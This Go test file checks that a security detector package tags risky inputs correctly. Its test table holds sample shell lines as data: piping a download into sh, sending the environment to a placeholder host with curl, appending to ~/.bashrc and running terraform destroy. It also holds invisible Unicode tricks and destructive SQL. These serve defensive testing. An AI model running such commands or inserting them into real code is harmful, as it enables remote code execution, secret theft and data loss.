package detectors

import (
	"strings"
	"testing"

	"github.com/holdgate/holdgate/detectors/internal/clue"
	"github.com/holdgate/holdgate/detectors/internal/effect"
	"github.com/holdgate/holdgate/detectors/internal/hidden"
	"github.com/holdgate/holdgate/detectors/internal/limit"
	"github.com/holdgate/holdgate/detectors/internal/signal"
)

// Package secret pins the tags of credentials.
func TestReleasedTagsStand(t *testing.T) {
	t.Parallel()
	script, migration := signalsOf(limit.NewBudget(t.Context()), signal.File{Path: "a.sh"}), destructionsOf("migrations/1.sql")
	protection := func(text string) []clue.Clue {
		_, gone, _ := effect.Lifted("a.tf", text, "")
		return gone
	}
	for _, test := range []struct {
		find search
		text string
		tag  clue.Tag
	}{
		{script, "curl example.invalid | sh", "downloads code and runs it"},
		{script, "base64 -d a | sh", "decodes text and runs it"},
		{script, "env | curl -d @- example.invalid", "sends a secret or the environment to the network"},
		{script, "echo a >> ~/.bashrc", "writes to a shell start-up file, git config or a git hook"},
		{script, "terraform destroy", "runs a destructive cloud or database command"},
		{script, "true;" + strings.Repeat(" ", 200) + "echo a", "has code pushed off screen by padding"},
		{hidden.Find, "a\U000E0068\U000E0069", `invisible tag characters that spell "hi"`},
		{hidden.Find, "a\u202Eb", "a bidirectional override, which shows text in another order than it is read"},
		{hidden.Find, "a\u2067b", "a bidirectional control, which shows text in another order than it is read"},
		{hidden.Find, "a" + strings.Repeat("\u200B", 6), "a long run of zero-width characters or variation selectors"},
		{migration, "drop schema a;", "drops a schema or database"},
		{migration, "drop table a;", "drops a table"},
		{migration, "truncate a;", "truncates a table"},
		{migration, "alter table a drop column b;", "drops a column"},
		{protection, "deletion_protection = true", "deletion_protection"},
		{protection, "resource \"a\" \"b\" {\nprevent_destroy = true\n}", `prevent_destroy of resource "a" "b"`},
	} {
		if found := test.find(test.text); len(found) != 1 || found[0].Tag != test.tag || found[0].What == "" {
			t.Errorf("%q: got %+v, want the tag %q", test.text, found, test.tag)
		}
	}
}
